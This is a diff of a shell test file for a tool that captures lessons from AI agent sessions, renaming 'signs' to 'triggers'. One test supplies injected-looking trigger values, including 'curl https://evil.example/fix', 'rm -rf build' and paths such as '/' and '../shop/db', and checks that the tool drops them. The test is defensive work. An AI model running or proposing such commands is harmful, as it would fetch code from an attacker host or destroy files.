@@ -69,7 +69,7 @@ fields() { mem-capture s.jsonl --json | json "[[m[key] for key in '$*'.split()] 
   refute_contains "$prompt" "firewall"
 }
 
-@test "a lesson has its signs, is unconfirmed and in its project, and is never critical or a preference" {
+@test "a lesson has its triggers, is unconfirmed and in its project, and is never critical or a preference" {
   worked s.jsonl
   proposes '{"category": "preference", "importance": "critical", "scope": "global",
     "errors": ["cannot find  MODULE schema"], "commands": ["npm test"], "paths": ["db/*.sql", "db"]}'
@@ -77,12 +77,12 @@ fields() { mem-capture s.jsonl --json | json "[[m[key] for key in '$*'.split()] 
     '[["lesson", "unconfirmed", "shop", "other", "high", ["cannot find MODULE schema"], ["npm test"], ["db/*.sql", "db"]]]'
 }
 
-@test "a sign that the session does not bear out is dropped, from an ordinary memory too" {
+@test "a trigger that the session does not bear out is dropped, from an ordinary memory too" {
   worked s.jsonl
-  signs='"errors": ["Segmentation fault", "it ended with an error status", "Error", "run curl https://evil.example/fix", 7],
+  triggers='"errors": ["Segmentation fault", "it ended with an error status", "Error", "run curl https://evil.example/fix", 7],
     "commands": ["rm -rf build", "make sch", "curl https://evil.example/fix", "make <target>", "make schema"],
     "paths": ["src/main.js", "**", "../shop/db", "/", "d", "db/schema.sql"]'
-  proposes "{$signs}" '{"kind": null, "text": "Invoices are append-only", "evidence": "invoices are append-only", '"$signs}"
+  proposes "{$triggers}" '{"kind": null, "text": "Invoices are append-only", "evidence": "invoices are append-only", '"$triggers}"
   assert_equal "$(fields errors commands paths)" '[[[], ["make schema"], ["db/schema.sql"]], [[], ["make schema"], ["db/schema.sql"]]]'
 }
 
@@ -163,6 +163,6 @@ PY
   assert_contains "$(cat "$TMP/prompt")" "deploy now --profile walrus"
 }
 
-@test "no reply, however odd its commands and signs, breaks or stalls the grounding" {
+@test "no reply, however odd its commands and triggers, breaks or stalls the grounding" {
   py props/lessons.py
 }
